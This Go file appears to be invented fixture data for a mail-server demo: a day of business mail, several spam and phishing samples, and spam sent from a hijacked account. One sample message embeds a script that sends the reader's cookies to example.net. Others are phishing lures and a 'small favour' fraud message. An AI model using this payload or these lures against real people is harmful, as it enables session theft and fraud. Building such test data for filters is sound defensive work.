package demo

import (
	"cmp"
	"slices"
	"time"
)

// All names are from the example domains (RFC 2606), and all addresses from the
// documentation ranges (RFC 5737, RFC 3849).
const (
	hijackedLogin = "sales@example.com"
	hijackerIP    = "198.51.100.77"
	bannedHost    = "secure-login.example.net"
)

// dayLength is how long ago the day began.
const dayLength = 23 * time.Hour

// mail is one invented message.
type mail struct {
	ago                    time.Duration
	ip, login              string
	uid                    string // of the local program that sends it, if one does
	from, to               string
	bcc                    []string
	stuck                  bool   // it stays in the queue, since its recipients' servers put it off
	subject, body, content string // content is the body's type, if that is not plain text
}

func hours(n float64) time.Duration { return time.Duration(n * float64(time.Hour)) }

// ordinaryDay returns the mail before the hijack, oldest first.
func ordinaryDay() []mail {
	day := slices.Concat(goodMail(), badMail())
	slices.SortStableFunc(day, func(a, b mail) int { return cmp.Compare(b.ago, a.ago) })
	return day
}

func goodMail() (day []mail) {
	kinds := []mail{
		{ip: "198.51.100.10", from: "orders@example.org", to: "office@example.com", subject: "Your order has shipped", body: "It should reach you on Thursday."},
		{ip: "192.0.2.20", login: "office@example.com", from: "office@example.com", to: "accounts@example.org", subject: "Invoice for the spring catalogue", body: "Thank you for your order. The invoice is due in 30 days."},
		{ip: "2001:db8::25", from: "team@example.net", to: "support@example.com", subject: "Minutes of Monday's meeting", body: "We agreed to move the launch by a week."},
		{ip: "192.0.2.21", login: "support@example.com", from: "support@example.com", to: "customer@example.net", subject: "Re: Which size should I order?", body: "The jackets run small, so take one size up."},
		{ip: "198.51.100.31", from: "receipts@deals.example.net", to: "office@example.com", subject: "Receipt for your printer paper", body: "You paid 24.90 by card."},
		{ip: "198.51.100.12", from: "einkauf@example.org", to: "office@example.com", subject: "Rückfrage zur Lieferung", body: "Können Sie auch am Freitag liefern?"},
	}
	// A working day, a quiet night, and the next morning.
	for hour, count := range []int{1, 2, 3, 2, 2, 1, 1, 1, 0, 0, 1, 0, 0, 1, 1, 2, 3, 3, 2} {
		for i := range count {
			m := kinds[len(day)%len(kinds)]
			m.ago = dayLength - hours(float64(hour)+float64(i)/float64(count))
			day = append(day, m)
		}
	}
	return day
}

func badMail() []mail {
	offer := func(ago float64) mail {
		return mail{ago: hours(ago), ip: "198.51.100.31", from: "news@deals.example.net", to: "office@example.com", subject: "This week only"}
	}
	prize := func(ago float64) mail {
		return mail{ago: hours(ago), ip: "203.0.113.9", from: "claims@prizes.example.org", to: "sales@example.com",
			subject: "You are our lottery winner", body: "Reply today to claim your prize."}
	}
	watches := func(ago float64) mail {
		return mail{ago: hours(ago), ip: "203.0.113.20", from: "shop@watches.example.net", to: "office@example.com",
			subject: "Limited-time offer for you", body: "Our replica watches ship worldwide."}
	}
	return []mail{
		offer(21.5), offer(16.2), offer(12.4), offer(6.5), prize(19.3), prize(13.6), prize(5.2), watches(20.4), watches(10.5), watches(7.3),
		{ago: hours(18.4), ip: "198.51.100.40", from: "events@example.org", to: "office@example.com", subject: "Our webinar on shipping abroad", body: "Join us next Tuesday."},
		{ago: hours(14.5), ip: "203.0.113.70", from: "hello@mailer.example.org", to: "support@example.com", subject: "Quick question"},
		{ago: hours(11.2), ip: "203.0.113.33", from: "helpdesk@it.example.net", to: "support@example.com", subject: "Final warning: your mailbox is almost full",
			body: "Dear webmail user, your account will be suspended. Click here to verify your account and keep your current password."},
		{ago: hours(8.6), ip: "203.0.113.41", from: "service@paket.example.org", to: "office@example.com", subject: "Ihr Paket konnte nicht zugestellt werden",
			body: "Bitte zahlen Sie die offene Zollgebühr."},
		{ago: hours(6.1), ip: "203.0.113.52", from: "share@files.example.org", to: "office@example.com", subject: "A document was shared with you", body: "Open it at https://" + bannedHost + "/login"},
		{ago: hours(4.6), ip: "203.0.113.58", from: "form@contact.example.net", to: "support@example.com", subject: "<script>alert('Hello')</script> Enquiry", content: "text/html",
			body: `<p>Hello</p><script>fetch("https://example.net/?" + document.cookie); eval("1")</script><input type="password">`},
		{ago: hours(4.2), ip: "198.51.100.90", from: "reader@example.org", to: "abuse@example.com", subject: "Please take me off your list", body: "I get your catalogue twice. One is enough."},
	}
}

// spam is what the hijacker sends. No rule knows it, so only complaints can stop it.
func spam(ago time.Duration, to string) mail {
	return mail{ago: ago, ip: hijackerIP, login: hijackedLogin, from: hijackedLogin, to: to,
		subject: "Are you at your desk?", body: "I need a small favour. Write back as soon as you can."}
}
